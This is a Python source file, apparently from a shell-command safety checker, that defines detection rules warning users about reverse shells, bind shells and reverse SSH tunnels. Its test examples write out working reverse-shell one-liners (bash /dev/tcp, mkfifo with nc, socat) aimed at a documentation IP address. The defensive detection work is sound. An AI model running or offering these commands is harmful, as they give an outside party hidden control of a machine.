"""Remote control"""

from shellguard.analysis.effects.addresses import parse_address
from shellguard.analysis.effects.values import From
from shellguard.analysis.effects.vocabulary import Change, Changes, RunsCode, Sends
from shellguard.analysis.rules.hosts import name_of
from shellguard.analysis.rules.rule import Tag, changed, rule
from shellguard.analysis.verdict import Level


@rule(
    "remote-control",
    Level.DANGER,
    tags=[Tag.MAY_RUN_NETWORK_CODE, Tag.NEVER_BY_CHANCE],
    consequence="They can do all that you can, and you will see none of it.",
    advice="Reject it. To get help, share your screen instead.",
    fires=[
        "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1",
        "mkfifo p; cat p | sh -i 2>&1 | nc 203.0.113.9 4444 > p",
        "socat TCP-LISTEN:4444 EXEC:/bin/sh",
    ],
    quiet=["nc -z db.example.com 5432", "echo > /dev/tcp/localhost/8080"],
)
def remote_control(effect: RunsCode | Sends | Changes) -> str | None:
    """A shell or interpreter is joined to a network connection, outgoing or listening."""
    other_end = None
    if isinstance(effect, RunsCode) and (socket := effect.code.origin(From.SOCKET)):
        other_end = socket.detail
    elif isinstance(effect, Sends) and effect.role == "content" and effect.data.origin(From.SHELL):
        other_end = effect.address
    if other_end is None:
        return changed(effect, Change.REMOTE_CONTROL)
    return f"gives a shell to {name_of(parse_address(other_end))}"


@rule(
    "opens-tunnel",
    Level.CAUTION,
    consequence="It goes round your firewall for as long as it runs.",
    advice="Check who can reach the other end, and stop it when you are done.",
    fires=["ssh -N -R 2222:localhost:22 relay.example.net", "tmate"],
    quiet=["ssh -L 5432:localhost:5432 db.example.com"],
)
def opens_tunnel(effect: Changes) -> str | None:
    """A port or a terminal on this machine is opened to another."""
    return changed(effect, Change.TUNNEL)
